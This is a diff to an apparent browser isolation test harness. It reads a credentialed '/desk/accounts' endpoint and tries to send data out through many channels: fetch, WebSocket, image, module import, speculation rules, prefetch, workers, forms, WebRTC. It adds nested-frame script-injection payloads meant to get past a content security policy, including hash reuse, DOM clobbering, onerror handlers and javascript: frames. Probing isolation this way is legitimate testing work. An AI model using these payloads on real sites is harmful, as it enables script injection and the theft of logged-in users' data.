@@ -8,7 +8,28 @@ async function call(port) {
   peer.createDataChannel("frames");
   await peer.setLocalDescription();
 }
-const callInANewFrame = (way) => `<script src="data:text/javascript,${encodeURIComponent(`(${call})(${OUTSIDE[way]})`)}"></script>`;
+const calling = (way) => `data:text/javascript,${encodeURIComponent(`(${call})(${OUTSIDE[way]})`).replaceAll("'", "%27")}`;
+const inANewFrame = (srcdoc) => add("iframe", { srcdoc });
+
+// The frame's policy lets one script, the gate, stand in markup. GATE has its text and its hash.
+function callInNewFrames() {
+  const address = calling("nested_call");
+  const code = `import('${address}')`;
+  const markups = [
+    `<script src="${address}"></script>`,
+    `<script src="${address}" integrity="${GATE.hash}"></script>`,
+    `<script type="module" src="${address}" integrity="${GATE.hash}"></script>`,
+    `<script data-run="${address}">${GATE.text}</script>`,
+    `<img name="Object"><img name="window"><script data-run="${address}">${GATE.text}</script>`,
+    `<script>${code}</script>`,
+    `<svg><script href="${address}"></script></svg>`,
+    `<img src="data:," onerror="${code}">`,
+    `<iframe src="javascript:${code.replaceAll("%", "%25")}"></iframe>`,
+  ];
+  markups.forEach(inANewFrame);
+  const blank = add("iframe", {}).contentWindow;
+  blank.eval(code);
+}
 
 const READS = {
   accounts: () => fetch("/desk/accounts", { credentials: "include" }).then((answer) => answer.text()),
@@ -23,13 +44,15 @@ const SENDS = {
   socket: () => new WebSocket(url("socket").replace("http", "ws")),
   image: () => add("img", { src: url("image") }),
   script: () => add("script", { src: url("script") }),
+  module: () => void import(url("module")).catch(() => {}),
+  speculation: () => add("script", { type: "speculationrules", text: JSON.stringify({ prefetch: [{ urls: [url("speculation")] }] }) }),
   prefetch: () => add("link", { rel: "prefetch", href: url("prefetch") }),
   preconnect: () => add("link", { rel: "preconnect", href: url("preconnect") }),
   worker: () => new Worker(`data:text/javascript,fetch("${url("worker")}")`),
   frame: () => add("iframe", { src: url("frame") }),
   form: () => add("form", { action: url("form"), method: "post", target: add("iframe", { name: "sent" }).name }).submit(),
   call: () => call(OUTSIDE.call),
-  nested_call: () => add("iframe", { srcdoc: callInANewFrame("nested_call") }),
+  nested_call: callInNewFrames,
   window: () => void open(url("window")),
 };
 // These would end the viewer, so they come last.
